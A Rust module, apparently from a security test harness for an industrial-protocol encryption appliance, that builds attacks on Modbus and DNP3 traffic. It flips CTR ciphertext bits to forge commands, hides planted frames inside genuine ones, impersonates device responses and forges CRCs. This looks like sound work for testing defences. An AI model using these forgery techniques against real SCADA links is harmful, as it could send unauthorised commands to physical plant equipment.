//! What someone who knows a message's plaintext can make of it, by flipping bits of CTR ciphertext.

use std::ops::Range;

use fastrand::Rng;
use sspp_appliance::scada::{ProtocolId, dnp3, modbus};

use super::frames::{DNP3_HEAD_LEN, Form, Frame};
use crate::random::{pick, random};
use crate::wiretap::Message;

const DNP3_BLOCK_LEN: usize = 16;
const DNP3_HEADER_LEN: usize = 10;
/// What a receiver tries first in place of a CRC that it must not release.
const FILLER: [u8; 2] = [0xFF; 2];

/// The message for `genuine`, changed so that it decrypts to `forged`.
pub fn rewritten(message: &Message, form: Form, genuine: &Frame, forged: &Frame) -> Message {
    let mut message = message.clone();
    let changes = genuine.payload(form).into_iter().zip(forged.payload(form));
    let body = &mut message.octets[message.body.clone()];
    body.iter_mut().zip(changes).for_each(|(octet, (was, is))| *octet ^= was ^ is);
    message
}

/// The same command with another value.
pub fn altered(genuine: &Frame, rng: &mut Rng) -> Frame {
    let mut core = genuine.core.clone();
    *core.last_mut().expect("no frame is empty") ^= rng.u8(1..);
    Frame::new(genuine.protocol, core)
}

/// With a whole frame inside it, or one that the filler would complete. `None` if it has no room.
pub fn planted(genuine: &Frame, rng: &mut Rng) -> Option<Frame> {
    let Frame { protocol, core, .. } = genuine;
    if *protocol == ProtocolId::Dnp3 {
        let len = rng.usize(..=DNP3_BLOCK_LEN - DNP3_HEADER_LEN - 2);
        return hiding(genuine, &dnp3::frame(0xC4, rng.u16(..), 1, &random(rng, len)), rng);
    }
    let function = pick(rng, &[5, 6, 0x83, 0x41]);
    let len = if function == 0x83 { 1 } else { 4 };
    let body = [&[core[0], function], &random(rng, len)[..]].concat();
    if len == 4 && room(genuine, rng)?.len() >= body.len() && rng.bool() {
        let kept = &core[..core.len() - body.len()];
        return Some(Frame::new(*protocol, [kept, &with_crc(body, FILLER)].concat()));
    }
    hiding(genuine, &modbus::frame(&body), rng)
}

/// With a response from `victim` in its data. `None` if it has no room.
pub fn impersonating(response: &Frame, victim: u16, rng: &mut Rng) -> Option<Frame> {
    let inner = match response.protocol {
        ProtocolId::Dnp3 => dnp3::frame(0x44, 1, victim, &random(rng, 3)),
        _ => modbus::frame(&[victim as u8, 3, 2, rng.u8(..), rng.u8(..)]),
    };
    hiding(response, &inner, rng)
}

fn hiding(outer: &Frame, inner: &[u8], rng: &mut Rng) -> Option<Frame> {
    let (room, mut core) = (room(outer, rng)?, outer.core.clone());
    let at = room.start + rng.usize(..=room.len().checked_sub(inner.len())?);
    core[at..at + inner.len()].copy_from_slice(inner);
    Some(Frame::new(outer.protocol, core))
}

/// A part of its core that reaches the device unbroken, and may hold anything.
fn room(Frame { protocol, core, .. }: &Frame, rng: &mut Rng) -> Option<Range<usize>> {
    match protocol {
        // The receiver puts a CRC after each block.
        ProtocolId::Dnp3 => {
            let blocks = (core.len() - DNP3_HEAD_LEN) / DNP3_BLOCK_LEN;
            let at = DNP3_HEAD_LEN + DNP3_BLOCK_LEN * rng.choice(0..blocks)?;
            Some(at..at + DNP3_BLOCK_LEN)
        }
        // Behind the octets that give the frame's length.
        ProtocolId::ModbusRtu => Some((if core[1] == 16 { 7 } else { 3 })..core.len()),
        ProtocolId::ModbusAscii => None,
    }
}

/// Sets the last two octets so that this is their Modbus CRC.
fn with_crc(mut body: Vec<u8>, wanted: [u8; 2]) -> Vec<u8> {
    const POLYNOMIAL: u16 = 0xA001;
    body.truncate(body.len() - 2);
    // Two octets are xored into the register, which then shifts 16 times. Undo the shifts.
    let unshift =
        |crc: u16, _| if crc & 0x8000 == 0 { crc << 1 } else { ((crc ^ POLYNOMIAL) << 1) | 1 };
    let needed = (0..16).fold(u16::from_le_bytes(wanted), unshift).to_le_bytes();
    let mut solved = modbus::frame(&body);
    solved[body.len()..].iter_mut().zip(needed).for_each(|(octet, needed)| *octet ^= needed);
    solved
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_planted_frame_is_valid_by_itself_or_with_the_filler() {
        let mut rng = Rng::with_seed(1);
        for protocol in [ProtocolId::Dnp3, ProtocolId::ModbusRtu] {
            let is_frame =
                if protocol == ProtocolId::Dnp3 { dnp3::is_frame } else { modbus::is_frame };
            for _ in 0..100 {
                let genuine = Frame::request(protocol, Some(17), true, &mut rng);
                let forged = planted(&genuine, &mut rng).unwrap().octets;
                let spoilt = [&forged[..forged.len() - 2], &FILLER].concat();
                assert!((5..=16).any(|len| spoilt[1..].windows(len).any(is_frame)));
            }
        }
    }
}
